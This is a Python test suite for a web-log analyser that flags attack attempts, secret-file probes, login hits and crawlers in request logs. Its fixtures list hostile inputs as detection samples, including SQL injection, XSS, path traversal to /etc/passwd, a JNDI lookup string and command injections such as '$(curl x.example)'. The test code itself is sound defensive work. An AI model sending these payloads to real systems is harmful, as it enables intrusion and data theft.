"""What is read from a request's text."""

from urllib.parse import quote

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from helios_stream.analysis.incidents import signals
from helios_stream.logs.fields.names import ABSENT
from tests.support.incidents import request, signals_of, table_of


def marks(field, targets, settings=None, **fields):
    """One mark for each target."""
    lines = [request(10 * index, target, **fields) for index, target in enumerate(targets)]
    return dict(
        zip(targets, [getattr(one, field) for one in signals_of(lines, **settings or {})], strict=True)
    )


def test_paths_are_normalised_and_lose_their_query():
    paths = {
        "//xmlrpc.php": "/xmlrpc.php",
        "/%78mlrpc.php?user=me": "/xmlrpc.php",
        "/a/./b//c/": "/a/b/c/",
        "/a/b/../../%2Eenv": "/.env",
        "/../../etc%2fpasswd": "/etc/passwd",
        "/a\\b": "/a/b",
        "/cart;jsessionid=SECRET/view": "/cart/view",
        "http://a.example/x": "/x",
        "/a%20b%3Fc%2541": "/a%20b%3Fc%2541",
        "/" + "x" * 999: "/" + "x" * 255,
    }
    assert marks("path", list(paths)) == paths


ATTACKS = {
    "1' OR '1'='1": "SQL",
    "1 AND 4411=4411": "SQL",
    "-1 union select 1,2,3": "SQL",
    "x' UNION SELECT name FROM users": "SQL",
    "1'/**/UNION/*x*/SELECT/**/pass": "SQL",
    "1' UN/**/ION SEL/**/ECT pass": "SQL",
    "1/*!50000union*//*!50000select*/null": "SQL",
    "1';WAITFOR DELAY '0:0:5'--": "SQL",
    "(select(0)from(select(sleep(9)))v)": "SQL",
    "1') ORDER BY 7#": "SQL",
    "admin'--": "SQL",
    "1; DROP TABLE users": "SQL",
    "<ScRiPt>alert(1)</sCrIpT>": "script",
    '" onfocus="x': "script",
    '" autofocus onfocus="x': "script",
    "<details/open/ontoggle=x>": "script",
    "javascript:alert(1)": "script",
    "&lt;script&gt;x()": "script",
    "../../../etc/passwd": "traversal",
    "..\\..\\boot.ini": "traversal",
    "php://filter/resource=index": "traversal",
    "{{7*'7'}}": "template",
    "${jndi:ldap://x.example/a}": "template",
    "${${lower:j}ndi:x}": "template",
    "{{''.__class__}}": "template",
    "127.0.0.1; cat /etc/hosts": "command",
    "1|id": "command",
    "$(curl x.example)": "command",
    "a\nwhoami": "command",
}


@pytest.mark.parametrize("encodings", [1, 2])
def test_attack_text_is_found_through_encoding(encodings):
    expected = {}
    for text, kind in ATTACKS.items():
        for _ in range(encodings):
            text = quote(text, safe="")
        expected[f"/page?q={text}&page=2"] = kind
    assert marks("attack", list(expected)) == expected


def test_ordinary_text_is_no_attack():
    targets = [
        "/news/union-select-committee-to-drop-table-tennis",
        "/search?q=select+name+from+users+where+id=5",
        "/search?q=sql+union+select+tutorial",
        "/search?q=rock+'n'+roll+and+blues",
        "/search?q=time.sleep(5)+in+python",
        "/search?q=dog+|+cat+food",
        "/api?fields=name|id&sort=-date",
        "/api?a=1;id=5",
        "/odata?$filter=name+eq+'a'+and+size+gt+3",
        "/query?where=state='CA'+AND+kind='road'",
        "/img/{{item.picture}}",
        "/go?next=${returnUrl}",
        "/javascript:void(0)",
        "/docs/a/../../img/logo.png",
        "/thumb.php?src=../../uploads/cat.jpg&w=90",
        '/list?filter={"size":{"$gt":3}}',
    ]
    assert marks("attack", targets) == dict.fromkeys(targets, "")


@pytest.mark.parametrize(
    "line",
    [
        '203.0.113.9 - - [04/Mar/2026:10:00:00 +0000] "GET /p?id=1\\x22 OR 1=1 HTTP/1.1" 200 5 "-" "curl"',
        {"timestamp": 1772618400, "method": "GET", "uri": "/p", "args": "id=1 OR 1=1"},
        {"timestamp": 1772618400, "request": "GET /p?id=1+OR+1=1 HTTP/1.1", "method": "GET"},
        {
            "timestamp": 1772618400000,
            "httpRequest": {"clientIp": "203.0.113.9", "uri": "/p", "args": "id=1+OR+1=1"},
        },
        [
            "#Fields: date time c-ip cs-method cs-uri-stem cs-uri-query",
            "2026-03-04 10:00:00 203.0.113.9 GET /p id=1+OR+1=1",
        ],
    ],
)
def test_the_query_is_found_wherever_the_format_keeps_it(line):
    (signal,) = signals_of(line)
    assert (signal.path, signal.attack) == ("/p", "SQL")


def test_secrets_by_name():
    secrets = {
        "/api/.env.production": "environment",
        "/.env.example": "template",
        "/.GIT/HEAD": "repository head",
        "/app/.svn/wc.db": "repository",
        "/.aws/credentials": "credentials",
        "/wp-config.php.bak": "settings",
        "/wp-config.php": "",
        "/shop.sql": "dump",
        "/backups/2026-03-01.sql.gz": "dump",
        "/www.tar.gz": "dump",
        "/downloads/mysqldump-2.tar.gz": "download",
        "/sitemap.xml.gz": "download",
        "/wp-content/debug.log": "private",
        "/news/environment": "",
        "/.github/logo.png": "",
    }
    assert marks("secret", list(secrets)) == secrets


def test_logins_by_name():
    logins = {
        "/blog/wp-login.php": "wordpress",
        "/wp-login.php?action=lostpassword": "",
        "/xmlrpc.php?for=jetpack&token=x": "",
        "/users/sign_in": "form",
        "/Account/LogOn": "form",
        "/index.php?route=account/login": "form",
        "/api/v2/auth/login/": "api",
        "/oauth/token": "token",
        "/administrator/index.php?option=com_login": "form",
        "/administrator/index.php?option=com_content": "",
        "/login?for=jetpack&action=register": "form",
        "/catalogin": "",
        "/login/help/contact": "",
    }
    assert marks("login", list(logins), method="POST") == logins
    by_get = {"/login": "", "/login?user=a&password=b": "form"}
    assert marks("login", list(by_get)) == by_get


def test_the_settings_add_to_the_tables():
    own = {"logins": "/*/Door", "secrets": "/internal/*,*.vault", "attack_text": "X-(Evil"}
    assert list(marks("login", ["/a/door/", "/door"], own, method="POST").values()) == ["form", ""]
    assert list(marks("secret", ["/internal/a/b", "/x.vault", "/xvault"], own).values()) == ["own", "own", ""]
    assert list(marks("attack", ["/?a=x-%28evil", "/?a=x-evil"], own).values()) == ["custom", ""]


def test_the_settings_match_however_the_log_writes_their_text():
    own = {
        "secrets": "/Privat Akten/*,/büro/*,/x\\backup",
        "attack_text": ["evil+thing%21", "c:\\bad", "böse"],
    }
    assert set(marks("secret", ["/privat%20akten/a", "/b%C3%BCro/a", "/büro/a"], own).values()) == {"own"}
    assert set(marks("attack", ["/?a=evil%20thing!", "/?a=c:%5Cbad", "/?a=b%C3%B6se"], own).values()) == {
        "custom"
    }


@pytest.mark.parametrize(
    ("host", "referer", "is_linked"),
    [
        ("www.shop.example", "https://shop.example/a", True),
        ("api.shop.example", "https://WWW.shop.example:8443/", True),
        ("shop.example", "https://notshop.example/", False),
        ("shop.co.uk", "https://other.co.uk/", False),
        ("ann.github.io", "https://bob.github.io/", False),
        ("docs.ann.github.io", "https://ann.github.io/", True),
        ("shop.herokuapp.com", "https://evil.herokuapp.com/", False),
        ("api.bbc.co.uk", "https://www.bbc.co.uk/", True),
        ("img.abc.de", "https://abc.de/", True),
        ("a.b.shop.example", "https://shop.example./", True),
        ("192.0.2.7", "http://192.0.2.7:8080/", True),
        ("192.0.2.7", "http://198.51.2.7/", False),
        ("shop.example", "https://../", False),
        ("shop.example", "https://shop.example/page", False),
        ("shop.example", "shop.example", False),
        (None, "https://shop.example/", True),
        (None, "https://www.google.com/", False),
    ],
)
def test_a_link_is_from_another_page_of_the_site(host, referer, is_linked):
    assert marks("is_linked", ["/page"], host=host, referer=referer) == {"/page": is_linked}


def test_a_form_may_lead_to_itself():
    assert marks("is_linked", ["/login"], method="POST", referer="https://a.example/login") == {
        "/login": True
    }


def test_crawlers_are_named_by_their_own_word():
    agents = {
        "Mozilla/5.0 (compatible; bingbot/2.0; +http://www.bing.com/bingbot.htm)": "bingbot",
        "Mozilla/5.0 (compatible; Baiduspider/2.0)": "Baiduspider",
        "Mozilla/5.0 (Linux; Android 12; CUBOT P60) Chrome/120.0": "",
        "Mozilla/5.0 (Linux; Android 12; Bottle) Chrome/120.0": "",
    }
    lines = [request(10 * n, "/", user_agent=agent) for n, agent in enumerate(agents)]
    assert [signal.crawler for signal in signals_of(lines)] == list(agents.values())


_requests = st.builds(
    request,
    st.integers(0, 12),
    st.sampled_from(["/", "/a.png", "/b.png", "/.env", "/login?x=1", "/?q=<script>a()"])
    | st.text(max_size=20),
    st.sampled_from([200, 404, "x", 99999999999999999999]),
    st.sampled_from([0, 7, -1, "-", 1.5]),
    st.sampled_from(["203.0.113.9", "2001:db8::1", None, "\0"]),
    referer=st.sampled_from([None, "https://a.example/"]),
)


@settings(max_examples=12)
@given(st.lists(_requests, min_size=2, max_size=30), st.data())
def test_signals_do_not_depend_on_batches(lines, data):
    cut = data.draw(st.integers(1, len(lines) - 1))
    joined = signals.add_up([table_of(lines[cut:]), table_of(lines[:cut])])
    ((_, own),) = signals.in_order(joined)
    assert list(own) == signals_of(lines)
    assert joined["requests"].sum() == sum(one["path"] not in ABSENT for one in lines)


def test_a_full_step_keeps_what_worked_and_spares_other_sites(monkeypatch):
    monkeypatch.setattr(signals, "MOST_IN_A_STEP", 5)
    noise = [request(0, f"/{n}", client=f"1.1.1.{n}") for n in range(50)]
    secret, other = request(1, "/.env", 200), request(1, "/x", host="b.example")
    parts = [table_of([*noise[:30], secret]), table_of([*noise[20:], secret, other])]
    kept = {entity: list(own) for entity, own in signals.in_order(signals.add_up(parts))}
    assert {entity: len(own) for entity, own in kept.items()} == {"a.example": 5, "b.example": 1}
    assert (kept["a.example"][-1].path, kept["a.example"][-1].requests) == ("/.env", 2)
